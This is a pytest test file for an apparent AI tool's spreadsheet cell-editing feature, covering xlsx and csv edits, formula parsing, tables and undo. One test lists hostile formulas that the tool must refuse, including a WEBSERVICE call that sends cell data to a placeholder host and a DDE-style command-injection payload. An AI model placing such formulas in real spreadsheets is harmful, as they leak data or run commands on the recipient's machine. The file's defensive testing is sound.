import csv
import datetime
import io
import zipfile

import openpyxl
import pytest
from hypothesis import given, settings
from hypothesis import strategies as st
from openpyxl.chart import BarChart, Reference
from openpyxl.comments import Comment
from openpyxl.drawing.image import Image as Drawing
from openpyxl.styles import Font
from openpyxl.worksheet.formula import ArrayFormula
from openpyxl.worksheet.table import Table
from PIL import Image

from yologate.features.documents.jobs import EditCells
from yologate.features.documents.worker import answer

SHEET = "xl/worksheets/sheet1.xml"


def budget(prepare=lambda sheet: None):
    book = openpyxl.Workbook()
    sheet = book.active
    sheet.title = "Budget"
    for row in (["Item", "Amount", "Code"], ["Rent", 1200, "10"], ["Travel", 500, "11"], ["Total", "=SUM(B2:B3)"]):
        sheet.append(row)
    sheet["B3"].font, sheet["B3"].number_format = Font(bold=True), "#,##0.00"
    book.create_sheet("My notes")["A1"] = "note"
    prepare(sheet)
    book.save(output := io.BytesIO())
    return output.getvalue()


def edit(data, cells=(), formulas=(), name="a.xlsx", sheet=""):
    return answer(EditCells(name, data, sheet, dict(cells), dict(formulas)))


def opened(result, **options):
    assert not result.failed, result.text
    return openpyxl.load_workbook(io.BytesIO(result.data), **options)


def parts(data):
    with zipfile.ZipFile(io.BytesIO(data)) as archive:
        return {name: archive.read(name) for name in archive.namelist()}


def with_markup(data, old, new):
    found = parts(data)
    assert old in found[SHEET]
    with zipfile.ZipFile(output := io.BytesIO(), "w") as archive:
        for name, content in (found | {SHEET: found[SHEET].replace(old, new)}).items():
            archive.writestr(name, content)
    return output.getvalue()


def test_one_cell_changes_and_nothing_else():
    def decorate(sheet):
        chart = BarChart()
        chart.add_data(Reference(sheet, 2, 1, 2, 3))
        sheet.add_chart(chart)
        Image.new("RGB", (4, 4)).save(logo := io.BytesIO(), "PNG")
        sheet.add_image(Drawing(logo))
        sheet["B3"].comment = Comment("Agreed", "Kim")

    old = budget(decorate)
    result = edit(old, {"B3": 700})
    assert 'B3 (row "Travel", column "Amount"): 500 → 700' in result.text
    assert {name for name, data in parts(old).items() if parts(result.data)[name] != data} <= {SHEET, "xl/workbook.xml"}
    sheet = opened(result).active
    assert (sheet["B3"].value, sheet["B3"].font.b, sheet["B3"].number_format) == (700, True, "#,##0.00")
    assert sheet["B4"].value == "=SUM(B2:B3)"


def test_only_the_results_that_are_now_wrong_are_dropped(sample, read):
    old = openpyxl.load_workbook(io.BytesIO(sample("expenses.xlsx")), data_only=True).active
    first, second = (cell for row in old.iter_rows() for cell in row if cell.value in (2469.134, 3703.701))
    result = edit(sample("expenses.xlsx"), {first.offset(0, -2).coordinate: 9})
    sheet = opened(result, data_only=True).active
    assert (sheet[first.coordinate].value, sheet[second.coordinate].value) == (None, 3703.701)
    assert "[not yet calculated: =" in read("a.xlsx", result.data).text


@pytest.mark.parametrize(
    ("address", "given", "stored"),
    [
        ("B3", "700", 700),
        ("$b$3", "$1,200.50", 1200.5),
        ("Budget!B3", "15%", 0.15),
        ("B3", "007", "007"),
        ("B3", None, None),
        ("B4", 5, 5),
        ("C3", "12", "12"),
        ("D2", "12", 12),
        ("D2", "1.10", "1.10"),
        ("AA9", "2026-03-01", datetime.datetime(2026, 3, 1)),
        ("A2", "=1+1", "=1+1"),
        ("A2", True, True),
    ],
)
def test_a_value_gets_the_type_that_is_meant_and_is_never_a_formula(address, given, stored):
    cell = opened(edit(budget(), {address: given})).active[address.rpartition("!")[2].replace("$", "").upper()]
    assert (cell.value, cell.data_type == "f") == (stored, False)


def test_new_cells_are_put_in_order(read):
    result = edit(budget(), {"AA9": 1, "B9": 2, "A10": 3, "A7": 4, "Z9": 5})
    sheet = parts(result.data)[SHEET].decode()
    assert sorted(order := ['"A7"', '"B9"', '"Z9"', '"AA9"', '"A10"'], key=sheet.index) == order
    assert "| 10 | 3 |" in read("a.xlsx", result.data).text


@pytest.mark.parametrize(
    ("given", "stored"),
    [
        ("sum(b2:b3) * -2%", "=SUM(B2:B3) * -2%"),
        ("=IF(B2>1,\"a|b\",'My notes'!A1)", "=IF(B2>1,\"a|b\",'My notes'!A1)"),
        ('=XLOOKUP("Rent",A:A,B:B,,0)+PI()', '=_xlfn.XLOOKUP("Rent",A:A,B:B,,0)+PI()'),
    ],
)
def test_formulas(given, stored):
    assert opened(edit(budget(), formulas={"D2": given})).active["D2"].value == stored


@pytest.mark.parametrize(
    "formula",
    [
        '=WEBSERVICE("http://example.invalid/"&A1)',
        '=hyperlink("http://example.invalid")',
        '=_xlfn.IMAGE("http://example.invalid")',
        "=program|'arguments'!A0",
        "='[other.xlsx]Budget'!A1",
        "=[1]Budget!A1",
        "=SUM(D:D)",
        "=SUM(Amount)",
        "=SUM(B2;B3)",
        "=SUM(B2",
        "=B2)",
        "=B2+",
        "=B2 B3",
        '="open',
        "",
    ],
)
def test_a_formula_that_reaches_out_or_is_broken_is_refused(formula):
    result = edit(budget(), formulas={"D2": formula})
    assert result.failed
    assert "cannot be used" in result.text


def test_the_others_keep_a_formula_that_they_shared_with_the_cell():
    def fill(sheet):
        sheet["D2"], sheet["D3"] = "=B2*2", "=B3*2"

    data = with_markup(budget(fill), b"<f>B2*2</f>", b'<f t="shared" ref="D2:D3" si="0">B2*2</f>')
    result = edit(with_markup(data, b"<f>B3*2</f>", b'<f t="shared" si="0"/>'), {"D2": 1})
    assert "=B2*2 → 1" in result.text
    assert opened(result).active["D3"].value == "=B3*2"


def test_an_array_is_not_broken_up_and_loses_all_its_stale_results():
    def fill(sheet):
        sheet["D2"], sheet["D3"] = ArrayFormula("D2:D3", "=B2:B3*2"), 1000

    assert "D2:D3 hold one formula" in edit(budget(fill), {"D3": 1}).text
    assert opened(edit(budget(fill), {"B3": 1})).active["D3"].value is None


def test_a_tables_header_is_renamed_in_the_table_too():
    data = budget(lambda sheet: sheet.add_table(Table(displayName="Costs", ref="A1:C3")))
    assert opened(edit(data, {"B1": "Cost"})).active.tables["Costs"].column_names == ["Item", "Cost", "Code"]
    assert "table's header" in edit(data, {"B1": "item"}).text
    assert "table's header" in edit(edit(data, formulas={"E1": "=SUM(Costs[Amount])"}).data, {"B1": "Cost"}).text


def test_mistakes_say_what_to_do():
    for address in ("Travel", "B2:B3", "B0", "ZZZ1", "'My notes'!A1"):
        assert "as in B2" in edit(budget(), {address: 1}, sheet="Budget").text
    assert "It has: 1. Budget, 2. My notes" in edit(budget(), {"A1": 1}, sheet="Other").text
    assert "each cell once" in edit(budget(), {"B2": 1}, {"b2": "=1"}).text
    assert "Set A6." in edit(budget(lambda sheet: sheet.merge_cells("A6:C6")), {"B6": 1}).text
    assert "holds no formulas" in edit(b"a,b\n", formulas={"A2": "=1"}, name="a.csv").text


@pytest.mark.parametrize(
    ("old", "cells", "new"),
    [
        ('\ufeff"a", b\r\n"x\ny",1\r\n\r\nz,"2"', {"B4": 3}, '\ufeff"a", b\r\n"x\ny",1\r\n\r\nz,"3"'),
        ("sep=;\na;b\nx;1,50\n", {"B2": 2.5, "A2": "p;q"}, 'sep=;\na;b\n"p;q";2,5\n'),
        ("a,b\nx,", {"B2": "=1+1", "A4": "y"}, "a,b\nx,'=1+1\n,\ny,"),
        ("a,b\nx,1\n", {"C1": "c", "B2": None, "A3": "y"}, "a,b,c\nx,\ny,\n"),
    ],
)
def test_in_csv_only_the_field_changes(old, cells, new):
    assert edit(old.encode(), cells, name="a.csv").data.decode() == new


@settings(derandomize=True, max_examples=60, deadline=None)
@given(st.lists(st.lists(st.text('a",\n', max_size=4), min_size=2, max_size=2), min_size=2, max_size=4), st.data())
def test_any_csv_field_can_be_set(rows, data):
    csv.writer(text := io.StringIO(newline="")).writerows(rows)
    row, value = data.draw(st.integers(0, len(rows) - 1)), data.draw(st.text('b",\n ', max_size=4))
    result = edit(text.getvalue().encode(), {f"B{row + 1}": value}, name="a.csv")
    rows[row][1] = value
    assert list(csv.reader(io.StringIO(result.data.decode(), newline=""))) == rows


def test_setting_a_cell_is_routine_and_undo_takes_it_back(use, chat):
    (path := chat.root / "budget.xlsx").write_bytes(old := budget())
    assert "| row | A | B | C |\n| 1 | Item | Amount | Code |" in use("read_file", path="budget.xlsx").output
    result = use("edit_sheet", path="budget.xlsx", sheet="Budget", cells={"B3": 700}, formulas={"D2": "=B2*12"})
    assert (result.status, [effect.kind for effect in result.effects]) == ("ok", ["edit"])
    assert "+Travel\t700\t11" in result.effects[0].diff
    chat.say("/undo")
    assert path.read_bytes() == old
